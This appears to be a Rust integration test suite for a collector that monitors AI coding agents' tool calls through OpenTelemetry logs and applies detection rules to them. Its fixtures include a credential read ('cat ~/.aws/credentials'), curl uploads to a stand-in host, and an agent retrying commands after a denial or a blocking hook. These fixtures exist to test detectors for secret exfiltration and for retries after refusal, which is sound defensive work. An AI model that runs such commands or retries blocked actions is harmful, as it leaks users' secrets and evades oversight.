//! `picket collect`, as an exporter and an operator use it.

#![cfg(unix)]

mod client;

use std::io::{BufRead, BufReader, Write};
use std::net::{TcpListener, TcpStream};
use std::{fs, thread};

use flate2::Compression;
use flate2::write::GzEncoder;
use opentelemetry_proto::tonic::collector::logs::v1::{
    ExportLogsServiceRequest, ExportLogsServiceResponse,
};
use prost::Message;
use serde_json::{Value, json};

use self::client::{Collector, JSON, PROTOBUF, Response, decided, export, ran, record};
use crate::delivery::receiver::Receiver;
use crate::sandbox::{GUARD, NO_TOUCH, POLICY, Sandbox, column, payload};
use crate::scripts;

const OWN_RULES: &str = "--rules-dir rules --no-builtin-rules --output-file records.ndjson";
const LOGS: &str = "POST /v1/logs";
const GZIP: &str = "Content-Encoding: gzip";
const LIMIT: usize = 4 << 20;
const MAKE_THEN_TOUCH: &str = "sequence:\n  within_events: 8\n  steps:\n    \
    - expr: event.command == 'make'\n    - expr: event.command == 'touch marker'";

fn gzip(bytes: &[u8]) -> Vec<u8> {
    let mut encoder = GzEncoder::new(Vec::new(), Compression::fast());
    encoder.write_all(bytes).unwrap();
    encoder.finish().unwrap()
}

fn protobuf(records: &[Value]) -> Vec<u8> {
    serde_json::from_value::<ExportLogsServiceRequest>(export(records)).unwrap().encode_to_vec()
}

fn touch() -> [Value; 1] {
    [ran("one", "touch marker")]
}

#[test]
fn every_form_of_a_request_gives_one_finding_for_a_call_before_it_is_answered() {
    let sandbox = Sandbox::guarded();
    let collector = Collector::start(&sandbox, &format!("{OWN_RULES} --case-id case-7"));
    let records = [decided("one", "touch marker", "accept"), ran("one", "touch marker")];
    let (binary, text) = (protobuf(&records), export(&records).to_string().into_bytes());
    let forms: [(&[&str], _, &[u8]); 4] = [
        (&[PROTOBUF], binary.clone(), b""),
        (&[PROTOBUF, GZIP], gzip(&binary), b""),
        (&["Content-Type: Application/JSON; charset=utf-8"], text.clone(), b"{}"),
        (&[JSON, GZIP], gzip(&text), b"{}"),
    ];
    for (count, (headers, body, reply)) in (1..).zip(forms) {
        let response = collector.send(LOGS, headers, body);
        assert_eq!((response.status, &*response.body), (200, reply));
        assert_eq!(sandbox.recorded("finding", "rule_id"), vec!["acme.touch"; count]);
    }
    let mut chunked = collector.begin(LOGS, &[JSON, "Transfer-Encoding: chunked"]);
    for chunk in text.chunks(100).chain([&[][..]]) {
        chunked
            .write_all(&[format!("{:x}\r\n", chunk.len()).as_bytes(), chunk, b"\r\n"].concat())
            .unwrap();
    }
    assert_eq!(Response::read(chunked).status, 200);

    let ids = sandbox.recorded("finding", "finding_id");
    assert!(ids[0] == ids[1] && ids[1] != ids[2] && ids[2] == ids[4], "{ids:?}");
    assert_eq!(sandbox.recorded("finding", "source_type")[0], "otel");
    assert_eq!(sandbox.recorded("finding", "case_id")[0], "case-7");
    assert_eq!(collector.stop(), (0, String::new(), String::new()));
}

#[test]
fn records_that_give_no_event_are_counted_and_other_signals_are_dropped() {
    let sandbox = Sandbox::new();
    let collector = Collector::start(&sandbox, "--emit events");
    let records = [record(&[("event.name", "api_request")]), ran("one", "ls"), json!({})];
    let binary = collector.send(LOGS, &[PROTOBUF], protobuf(&records));
    let partial =
        ExportLogsServiceResponse::decode(&*binary.body).unwrap().partial_success.unwrap();
    assert_eq!((binary.status, partial.rejected_log_records), (200, 2));
    let text = collector.send(LOGS, &[JSON], export(&records).to_string());
    let reply: Value = serde_json::from_slice(&text.body).unwrap();
    assert_eq!(reply["partialSuccess"]["rejectedLogRecords"], "2");
    assert!(text.head.contains("content-type: application/json"));

    assert_eq!(collector.send(LOGS, &[PROTOBUF], "").status, 200);
    assert_eq!(collector.send("POST /v1/traces", &[JSON], "?".repeat(LIMIT + 1)).body, b"{}");
    assert_eq!(collector.send("POST /v1/metrics", &[PROTOBUF], protobuf(&records)).status, 200);
    assert_eq!(column(&collector.stop().1, "event", "command"), ["ls", "ls"]);
}

#[test]
fn a_bad_request_gets_its_status_and_cause_and_gives_no_record() {
    let sandbox = Sandbox::guarded();
    let collector = Collector::start(&sandbox, OWN_RULES);
    let good = protobuf(&touch());
    let (large, many) = (vec![0; LIMIT + 1], protobuf(&vec![json!({}); 10_001]));
    let (bomb, cut) = (gzip(&large), &gzip(&good)[..40]);
    let cases: [(_, &[&str], &[u8], _, _); 14] = [
        (LOGS, &[PROTOBUF], &good[..good.len() - 1], 400, "not an OTLP logs request"),
        (LOGS, &[JSON], b"{\"resourceLogs\" []}", 400, "not valid at byte 17"),
        (LOGS, &[PROTOBUF, GZIP], cut, 400, "not valid gzip"),
        (LOGS, &[PROTOBUF], &many, 400, "more than 10000 log records"),
        (LOGS, &[PROTOBUF, "Origin: https://a.example"], &good, 403, "web page"),
        (LOGS, &[PROTOBUF, "Origin: null"], &good, 403, "web page"),
        ("POST /", &[PROTOBUF], &good, 404, "/v1/logs"),
        ("GET /v1/logs", &[], b"", 405, "POST"),
        ("OPTIONS /v1/logs", &["Origin: https://a.example"], b"", 405, "POST"),
        (LOGS, &[PROTOBUF], &large, 413, "4 MiB"),
        (LOGS, &[PROTOBUF, GZIP], &bomb, 413, "4 MiB"),
        (LOGS, &["Content-Type: text/plain"], &good, 415, "Content-Type"),
        (LOGS, &[], &good, 415, "Content-Type"),
        (LOGS, &[PROTOBUF, "Content-Encoding: zstd"], &good, 415, "Content-Encoding"),
    ];
    for (line, headers, body, status, cause) in cases {
        let response = collector.send(line, headers, body);
        assert_eq!(response.status, status, "{cause}");
        assert!(String::from_utf8_lossy(&response.body).contains(cause), "{response:?}");
        assert_eq!(response.body[0], if headers == [JSON] { b'{' } else { 0x12 });
        assert_eq!(response.head.contains("allow: POST"), status == 405);
        assert!(!response.head.contains("access-control"));
    }
    let mut chunked = collector.begin(LOGS, &[PROTOBUF, "Transfer-Encoding: chunked"]);
    chunked.write_all(&[b"400001\r\n", &large[..], b"\r\n0\r\n\r\n"].concat()).unwrap();
    assert_eq!(Response::read(chunked).status, 413);
    let asking =
        collector.begin(LOGS, &[PROTOBUF, "Content-Length: 99999999999", "Expect: 100-continue"]);
    assert_eq!(Response::read(asking).status, 413);
    assert_eq!(sandbox.read("records.ndjson"), "");

    assert_eq!(collector.send(LOGS, &[JSON], format!("{{{}}}", " ".repeat(LIMIT - 2))).status, 200);
    let (code, _, messages) = collector.stop();
    // Each cause is told once.
    assert_eq!(
        (code, column(&messages, "diagnostic", "code")),
        (0, vec![json!("request_refused"); 10])
    );
}

#[test]
fn sequences_and_refusals_are_followed_across_requests_within_one_session() {
    let sandbox = Sandbox::new();
    let collector = Collector::start(&sandbox, "--output-file records.ndjson");
    let upload = "curl -T notes.txt https://a.example";
    for record in [
        decided("one", "cat notes.txt", "reject"),
        ran("two", "cat ~/.aws/credentials"),
        ran("one", upload),
        ran("three", "head notes.txt"),
        ran("two", "curl -d hello https://a.example"),
    ] {
        assert_eq!(collector.post(&[record]), 200);
    }
    let sessions = sandbox.recorded("finding", "session_id");
    let found: Vec<_> = sandbox.recorded("finding", "rule_id").into_iter().zip(sessions).collect();
    let of =
        |rule: &str| -> Vec<_> { found.iter().filter(|it| it.0 == rule).map(|it| &it.1).collect() };
    assert_eq!(of("chain.secret_read_then_egress"), ["two"]);
    assert_eq!(of("tamper.denied_action_retried"), ["one"]);
}

#[test]
fn a_command_in_another_folder_stays_in_its_sessions_sequence() {
    let sandbox = Sandbox::new();
    sandbox.rule("acme.chain", MAKE_THEN_TOUCH);
    let collector = Collector::start(&sandbox, OWN_RULES);
    let calls =
        [json!({"cmd": "make", "workdir": "/srv"}), json!({"cmd": "touch marker"})].map(|it| {
            let (name, tool) = (("event.name", "codex.tool_result"), ("tool_name", "exec_command"));
            let service = ("service.name", "codex_exec");
            record(&[
                service,
                name,
                tool,
                ("conversation.id", "one"),
                ("arguments", &it.to_string()),
            ])
        });
    assert_eq!(collector.post(&calls), 200);
    assert_eq!(sandbox.recorded("finding", "rule_id"), ["acme.chain"]);
}

#[test]
fn the_calls_of_a_stopped_codex_script_are_found_once_across_requests() {
    let sandbox = Sandbox::guarded();
    let collector = Collector::start(&sandbox, OWN_RULES);
    let post = |own: &[(&str, &str)]| {
        let usual = [
            ("service.name", "codex"),
            ("event.name", "codex.tool_result"),
            ("conversation.id", "one"),
        ];
        assert_eq!(collector.post(&[record(&[&usual, own].concat())]), 200);
    };
    post(&[
        ("tool_name", "exec_command"),
        ("call_id", "exec-1"),
        ("arguments", r#"{"cmd":"touch a"}"#),
    ]);
    post(&[
        ("tool_name", "exec"),
        ("arguments", "for (const cmd of ['touch a', 'touch b']) await tools.exec_command({cmd})"),
        ("success", "false"),
        ("output", "Script error:\nCommand blocked by PreToolUse hook: no"),
    ]);
    assert_eq!(sandbox.recorded("finding", "observed_command"), ["touch a", "touch b"]);
}

#[test]
fn an_indicator_is_written_again_only_when_its_count_rises() {
    let sandbox = Sandbox::new();
    let collector = Collector::start(&sandbox, "--emit indicators --output-file records.ndjson");
    let ping = |session| ran(session, "ping 203.0.113.7");
    for records in [vec![ping("one")], vec![ran("one", "ls")], vec![ping("two"), ping("three")]] {
        assert_eq!(collector.post(&records), 200);
    }
    assert_eq!(collector.stop().0, 0);
    assert_eq!(sandbox.recorded("indicator", "value"), ["203.0.113.7"; 2]);
    assert_eq!(sandbox.recorded("indicator", "count"), [1, 3]);
}

#[test]
fn while_the_spool_is_full_it_answers_503() {
    let (sandbox, receiver) = (Sandbox::guarded(), Receiver::first(vec![]));
    let flags = format!("--rules-dir rules {}", receiver.flags());
    let collector = Collector::start(&sandbox, &flags);
    assert_eq!(collector.post(&touch()), 200);
    assert_eq!(collector.stop().0, 0);
    let spool =
        fs::read_dir(sandbox.path(".picket/spool/v1")).unwrap().next().unwrap().unwrap().path();
    // As another sender would, which keeps this one from emptying it.
    let lock = fs::File::create(spool.join("sender.lock")).unwrap();
    lock.lock().unwrap();
    let full: Vec<_> = (1..=64).map(|it| spool.join(format!("waiting.ndjson.r{it:06}"))).collect();
    full.iter().try_for_each(|file| fs::write(file, "")).unwrap();
    let collector = Collector::start(&sandbox, &flags);
    assert_eq!(collector.post(&[ran("two", "touch marker")]), 503);
    full.iter().try_for_each(fs::remove_file).unwrap();
    drop(lock);
    assert_eq!(collector.post(&[ran("two", "touch marker")]), 200);
    assert_eq!(collector.stop().0, 0);
    assert_eq!(column(&receiver.taken(), "finding", "session_id"), ["one", "two"]);
}

#[test]
fn rules_and_policy_are_reloaded_and_the_last_good_ones_outlast_a_mistake() {
    let sandbox = Sandbox::new();
    sandbox.rule("acme.chain", MAKE_THEN_TOUCH);
    let mut collector = Collector::start(&sandbox, OWN_RULES);
    let found = |collector: &Collector| {
        sandbox.write("records.ndjson", "");
        assert_eq!(collector.post(&touch()), 200);
        sandbox.recorded("finding", "rule_id")
    };
    // A file appears whole, so that no reload sees half of it.
    let put = |name: &str, text: &str| {
        sandbox.write("draft", text);
        fs::rename(sandbox.path("draft"), sandbox.path(name)).unwrap();
    };
    let rule = format!("id: acme.touch\nversion: '1'\ntitle: A\nseverity: low\n{NO_TOUCH}");
    assert_eq!(collector.post(&[ran("one", "make")]), 200);

    put("rules/touch.yaml", &rule);
    assert_eq!(collector.await_code("rules_reloaded"), "reloaded the policy and 2 rules");
    assert_eq!(found(&collector), ["acme.touch", "acme.chain"]);

    put("rules/touch.yaml", &rule.replace("c.name", "c.nmae"));
    let message = collector.await_code("bad_rules");
    assert!(message.contains("touch.yaml:6") && message.ends_with("stay in force"), "{message}");
    assert_eq!(found(&collector), ["acme.touch"]);
    put("rules/touch.yaml", &rule);
    collector.await_code("rules_reloaded");

    fs::create_dir_all(sandbox.path(".picket")).unwrap();
    put(POLICY, "version: 1\nmodes:\n  acme.touch: disabled\n");
    while !found(&collector).is_empty() {
        collector.await_code("rules_reloaded");
    }
    put(POLICY, "version: 1\nmodes: [\n");
    collector.await_code("bad_policy");
    assert_eq!(found(&collector), [""; 0]);
    assert_eq!(collector.stop().0, 0);
}

#[test]
fn it_does_not_start_with_bad_rules_a_bad_address_or_one_that_is_taken() {
    let sandbox = Sandbox::new();
    sandbox.rule("acme.bad", "expr: event.comand == 'ls'");
    let output = sandbox.picket("collect --addr 127.0.0.1:0 --rules-dir rules");
    assert_eq!(
        (output.code, column(&output.stderr, "diagnostic", "code")),
        (1, vec![json!("bad_rules")])
    );
    let output = sandbox.picket("collect --addr 127.0.0.1:0 --rules-dir rules --format text");
    assert!(output.code == 1 && output.stderr.contains("did you mean `command`"), "{output:?}");

    let taken = TcpListener::bind("127.0.0.1:0").unwrap();
    let output = sandbox.picket(&format!("collect --addr {}", taken.local_addr().unwrap()));
    assert!(output.code == 1 && output.stderr.contains("cannot listen on 127.0.0.1"), "{output:?}");
    for flags in [
        "4318",
        "http://127.0.0.1:0",
        "127.0.0.1:0 --content full",
        "127.0.0.1:0 --output-file rules",
    ] {
        assert_eq!(sandbox.picket(&format!("collect --addr {flags}")).code, 2, "{flags}");
    }
}

#[test]
fn a_signal_lets_a_request_that_has_begun_finish() {
    for signal in ["INT", "TERM"] {
        let sandbox = Sandbox::guarded();
        let (collector, body) = (Collector::start(&sandbox, OWN_RULES), protobuf(&touch()));
        let length = format!("Content-Length: {}", body.len());
        let mut stream =
            BufReader::new(collector.begin(LOGS, &[PROTOBUF, &length, "Expect: 100-continue"]));
        let interim: Vec<_> = (&mut stream).lines().take(2).map(Result::unwrap).collect();
        assert_eq!(interim, ["HTTP/1.1 100 Continue", ""]);
        collector.signal(signal);
        while TcpStream::connect(&collector.address).is_ok() {
            thread::yield_now();
        }
        stream.get_mut().write_all(&body).unwrap();
        assert_eq!(Response::read(stream).status, 200);
        assert_eq!(collector.finish().0, 0);
        assert_eq!(sandbox.recorded("finding", "rule_id"), ["acme.touch"]);
    }
}

#[test]
fn while_records_cannot_be_written_it_answers_503_and_loses_none() {
    let sandbox = Sandbox::new();
    sandbox.rule("acme.chain", MAKE_THEN_TOUCH);
    let (mut collector, file) =
        (Collector::start(&sandbox, OWN_RULES), sandbox.path("records.ndjson"));
    let obstruct = || fs::remove_file(&file).and_then(|()| fs::create_dir(&file)).unwrap();
    let chain = |session| [ran(session, "make"), ran(session, "touch marker")];
    obstruct();
    assert_eq!([collector.post(&chain("one")), collector.post(&chain("two"))], [503; 2]);
    assert!(collector.await_code("write_failed").contains("records.ndjson"));

    fs::remove_dir(&file).unwrap();
    assert_eq!([collector.post(&chain("one")), collector.post(&chain("two"))], [200; 2]);
    assert_eq!(sandbox.recorded("finding", "session_id"), ["one", "two"]);

    obstruct();
    assert_eq!(collector.post(&chain("three")), 503);
    assert_eq!(collector.stop().0, 1);
}

#[test]
fn a_receiver_has_every_record_by_the_time_that_it_ends() {
    let (sandbox, receiver) = (Sandbox::guarded(), Receiver::first(vec![]));
    let collector = Collector::start(&sandbox, &format!("--rules-dir rules {}", receiver.flags()));
    assert_eq!(collector.post(&touch()), 200);
    assert_eq!(collector.stop(), (0, String::new(), String::new()));
    assert_eq!(column(&receiver.taken(), "finding", "rule_id"), ["acme.touch"]);
}

#[test]
fn it_ends_when_nobody_reads_its_output() {
    let sandbox = Sandbox::guarded();
    let mut collector = Collector::start(&sandbox, "--rules-dir rules");
    collector.child.stdout = None;
    assert_eq!(collector.post(&touch()), 503);
    assert_eq!(collector.finish().0, 1);
}

#[test]
fn a_signal_ends_it_even_while_its_output_is_stuck() {
    let sandbox = Sandbox::new();
    let mut collector = Collector::start(&sandbox, "--emit events");
    let body = protobuf(&vec![ran("one", "ls"); 2000]);
    let mut stream = collector.begin(LOGS, &[PROTOBUF, &format!("Content-Length: {}", body.len())]);
    stream.write_all(&body).unwrap();
    let mut unread = BufReader::new(collector.child.stdout.take().unwrap());
    unread.fill_buf().unwrap();
    // The second cuts the wait short.
    collector.signal("TERM");
    collector.signal("INT");
    let (code, _, stderr) = collector.finish();
    assert_eq!((code, &*stderr), (1, "error: stopped before all the records were written\n"));
}

#[test]
fn a_person_gets_a_line_for_each_finding_and_hears_once_of_hidden_arguments() {
    let sandbox = Sandbox::guarded();
    let collector =
        Collector::start(&sandbox, "--rules-dir rules --no-builtin-rules --format text");
    let hidden =
        record(&[("event.name", "tool_result"), ("tool_name", "Bash"), ("session.id", "one")]);
    let shown = ran("one", "touch '\x1b[2J' DB_PASSWORD=hunter2hunter2");
    assert_eq!(collector.post(&[hidden.clone(), shown, hidden]), 200);
    let (_, stdout, stderr) = collector.stop();
    let line = "2026-01-02 03:04 UTC  high      acme.touch  claude-code  touch '\\u001b[2J' DB_PASSWORD=[redacted]\n";
    assert_eq!(stdout, line);
    assert!(
        stderr.starts_with("warning: claude-code:") && stderr.contains("OTEL_LOG_TOOL_DETAILS=1")
    );
    assert_eq!(stderr.lines().count(), 1);
}

#[test]
#[cfg(target_os = "linux")]
fn memory_does_not_grow_with_the_number_of_sessions() {
    let sandbox = Sandbox::new();
    sandbox.rule("acme.chain", MAKE_THEN_TOUCH);
    let collector = Collector::start(&sandbox, OWN_RULES);
    let records: Vec<_> = (0..100).map(|number| ran(&format!("ROUND-{number}"), "make")).collect();
    let body = export(&records).to_string();
    let peak_kib = |rounds: std::ops::Range<usize>| {
        for round in rounds {
            assert_eq!(
                collector.send(LOGS, &[JSON], body.replace("ROUND", &round.to_string())).status,
                200
            );
        }
        let status = fs::read_to_string(format!("/proc/{}/status", collector.child.id())).unwrap();
        let line = status.lines().find(|line| line.starts_with("VmHWM")).unwrap();
        line.split_whitespace().nth(1).unwrap().parse::<usize>().unwrap()
    };
    // Remembering the later 30,000 too would take over 30 MiB.
    let (early, late) = (peak_kib(0..100), peak_kib(100..400));
    assert!(late < early + (10 << 10), "{early} KiB, and then {late}");
}

#[test]
fn sigma_rules_see_a_command_that_is_reported_by_its_result_once() {
    let rule = |id, category, test| {
        format!(
            "---\ntitle: T\nid: {id}\nlogsource: {{category: {category}}}\ndetection: {{it: {{{test}}}}}\n"
        )
    };
    let rules = [
        rule("any", "agent_events", "agent_name: claude-code"),
        rule("call", "tool_input", "command: touch *"),
        rule("file", "file_write", "file_path|endswith: marker"),
        "---\ntitle: Twice\ncorrelation: {type: event_count, rules: [call], generate: true, \
         timespan: 1h, condition: {gte: 2}}\n"
            .into(),
    ];
    let sandbox = scripts::with(&rules.concat());
    sandbox.rule("acme.sequence", MAKE_THEN_TOUCH);
    let collector = Collector::start(&sandbox, OWN_RULES);
    assert_eq!(collector.post(&["make", "touch marker", "touch b"].map(|it| ran("one", it))), 200);
    let mut found = sandbox.recorded("finding", "rule_id");
    found.sort_by_key(Value::to_string);
    assert_eq!(found, ["acme.sequence", "any", "any", "any", "call", "call", "file", "twice"]);
}

#[test]
fn scripts_have_a_lasting_history_that_a_hook_does_not_double() {
    let script = "store_set('n', (store_get('n') or 0) + 1)\n\
                  print(store_get('n'), len(events('TOOL_CALL', session())))\nresult = 'block'";
    let sandbox = scripts::with(&scripts::scripted("a", "", script));
    for count in ["1 1", "2 2"] {
        let hook = sandbox.run(&mut sandbox.hook_command(GUARD), payload("one", "echo marker"));
        assert_eq!(hook.denial().unwrap(), count);
        assert_eq!(Collector::start(&sandbox, OWN_RULES).post(&[ran("one", "echo marker")]), 200);
    }
    assert_eq!(sandbox.recorded("finding", "execute_reason"), ["1 1", "1 1", "2 2", "2 2"]);
    let replayed = sandbox.picket("replay rules --state-db .picket/sessions/telemetry");
    assert!(
        replayed.stdout.contains("printed: 2 2") && replayed.stdout.contains("2 events"),
        "{replayed:?}"
    );
}

#[test]
fn a_script_that_fails_is_a_diagnostic_and_reaches_the_doctor() {
    let sandbox = scripts::with(&scripts::scripted("a", "", "result = {}['k']"));
    let mut collector = Collector::start(&sandbox, OWN_RULES);
    assert_eq!(collector.post(&touch()), 200);
    assert!(collector.await_code("rule_unanswered").contains("script:1:10"));
    let report = sandbox.picket("doctor --format json").stdout;
    assert!(report.contains("(errors: 1, timeouts: 0): script:1:10"), "{report}");
}
